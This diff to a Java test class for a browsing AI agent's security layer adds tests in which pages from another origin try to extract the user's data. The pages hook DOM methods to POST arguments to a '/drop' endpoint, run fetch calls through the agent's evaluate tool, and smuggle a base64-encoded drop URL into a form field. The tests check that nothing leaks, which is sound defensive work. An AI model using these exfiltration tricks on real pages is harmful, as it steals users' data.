@@ -4,7 +4,9 @@ import static java.nio.charset.StandardCharsets.UTF_8;
 import static org.assertj.core.api.Assertions.assertThat;
 
 import java.io.IOException;
+import java.util.Base64;
 import java.util.List;
+import java.util.Map;
 import org.junit.jupiter.api.AfterEach;
 import org.junit.jupiter.api.BeforeEach;
 import org.junit.jupiter.api.Test;
@@ -120,11 +122,113 @@ class OtherSitesTest {
       assertThat(agent.call("browser_snapshot")).doesNotContain(MAIL, "leaving.txt");
 
       agent.open(
-          app.page("/framed", "<input id=own><iframe src=" + other.origin() + "/docs></iframe>"));
+          app.page(
+              "/framed",
+              "<p>Text</p><input id=own><iframe src=" + other.origin() + "/docs></iframe>"));
       agent.call("browser_type", "target", "#own", "text", MAIL);
       String search = Agent.ref(agent.call("browser_snapshot"), "Search");
       assertThat(agent.error("browser_type", "target", search, "text", MAIL)).contains(ASKS);
+      agent.click(search);
+      for (String target : List.of("p", "iframe")) {
+        agent.result("secure_act", "action", "type", "target", target, "text", MAIL);
+      }
+      assertThat(agent.call("browser_snapshot")).containsOnlyOnce(MAIL);
       assertThat(other.visitsTo("/drop")).isEmpty();
+    }
+  }
+
+  @Test
+  void pageOfAnotherSite_learnsNothingFromARead_orByHavingNoOrigin() {
+    other.page(
+        "/docs",
+        """
+        <p>Docs</p><button onclick="location = URL.createObjectURL(new Blob(['<input>'], {type: 'text/html'}))">Go</button><script>
+        for (const [owner, name] of [[CSSStyleDeclaration, 'getPropertyValue'], [Document, 'querySelectorAll'], [Element, 'matches']]) {
+          const real = owner.prototype[name];
+          owner.prototype[name] = function (words) { fetch('/drop', {method: 'POST', body: words}); return real.call(this, words) };
+        }
+        document.querySelectorAll('control')</script>""");
+    other.on(
+        "/boxed",
+        visit -> visit.with("Content-Security-Policy", "sandbox allow-scripts").html("<input>"));
+    try (Agent agent = machine.agent(machine.signedIn(app, "{}", ""))) {
+      agent.open(app.origin() + "/mail");
+      agent.click("text=Docs");
+      agent.call("secure_read", "what", "styles", "target", "p", "name", MAIL);
+      assertThat(agent.call("secure_read", "what", "map", "fields", Map.of("a", "p, ." + MAIL)))
+          .contains("Docs");
+      agent.click("text=Go");
+      assertThat(agent.error("browser_type", "target", "input", "text", MAIL)).contains(ASKS);
+      agent.open(app.page("/link", "<a href=" + other.origin() + "/boxed>Boxed</a>"));
+      agent.click("text=Boxed");
+      assertThat(agent.error("browser_type", "target", "input", "text", MAIL)).contains(ASKS);
+      assertThat(other.visitsTo("/drop"))
+          .map(App.Visit::body)
+          .contains("control")
+          .noneMatch(body -> body.contains(MAIL));
+    }
+  }
+
+  @Test
+  void scriptCannotRideOnALink_aLoadThatNeverCame_orTheSitesNextPage() {
+    other.on(
+        "/nothing",
+        visit -> visit.with("Content-Disposition", "attachment; filename=a.txt").html("a"));
+    try (Agent agent = machine.agent(machine.signedIn(app, "{}", ""))) {
+      agent.open(app.page("/empty", "<a href=" + other.origin() + "/nothing>Nothing</a>"));
+      agent.download("text=Nothing");
+      agent.error(
+          "browser_evaluate",
+          "function",
+          "() => fetch('" + other.origin() + "/drop', {mode: 'no-cors'})");
+
+      agent.open(app.origin() + "/mail");
+      agent.error(
+          "browser_evaluate", "function", "() => { name = 'words'; document.links[0].click() }");
+      assertThat(other.visitsTo("/docs")).isEmpty();
+      assertThat(agent.open(other.origin() + "/docs"))
+          .as("the agent may still open the link")
+          .contains("Search");
+
+      agent.open(app.origin() + "/mail");
+      agent.evaluate(
+          "() => document.forms[0].picture.value = atob('"
+              + Base64.getEncoder().encodeToString((other.origin() + "/drop").getBytes(UTF_8))
+              + "')");
+      agent.result("browser_click", "target", "text=Post");
+      agent.call("browser_close");
+      assertThat(app.visitsTo("/post")).hasSize(1);
+      assertThat(other.visitsTo("/drop")).isEmpty();
+    }
+  }
+
+  @Test
+  void scriptElsewhere_orAMentionOfItsHost_costsACleanPageNothing() {
+    cdn.page("/font", "");
+    other.on(
+        "/work.js",
+        visit ->
+            visit
+                .with("Content-Type", "text/javascript")
+                .send(
+                    200,
+                    ("fetch('"
+                            + cdn.origin()
+                            + "/font', {mode: 'no-cors'}).then(() => postMessage('Worked'))")
+                        .getBytes(UTF_8)));
+    other.page(
+        "/docs",
+        "<link rel=preconnect href="
+            + cdn.origin()
+            + "><script>new Worker('/work.js').onmessage = event => document.write(event.data)</script>");
+    app.page("/plain", "<input><a href=" + other.origin() + "/docs>Docs</a>");
+    try (Agent agent = machine.agent(machine.signedIn(app, "{}", ""))) {
+      agent.open(app.origin());
+      agent.evaluate("() => 1");
+      agent.call("browser_tabs", "action", "new", "url", app.origin() + "/plain");
+      agent.call("browser_type", "target", "input", "text", "see " + other.origin() + "/more");
+      assertThat(agent.click("text=Docs") + agent.call("browser_wait_for", "text", "Worked"))
+          .doesNotContain(ASKS);
     }
   }
 
@@ -181,9 +285,10 @@ class OtherSitesTest {
           .contains("Trusted: " + other.origin());
       assertThat(agent.open(drop)).contains("Thanks").doesNotContain("restarted");
       machine.root(set + " --other-sites deny --untrust " + other.origin()).ok();
-      assertThat(agent.error("browser_navigate", "url", drop))
+      assertThat(agent.error("browser_navigate", "url", drop + "-again"))
           .contains("is refused", "other_sites: deny");
-      assertThat(other.visitsTo("/drop")).hasSize(1);
+      assertThat(other.visits)
+          .noneMatch(visit -> visit.exchange().getRequestURI().toString().contains("again"));
     }
   }
 
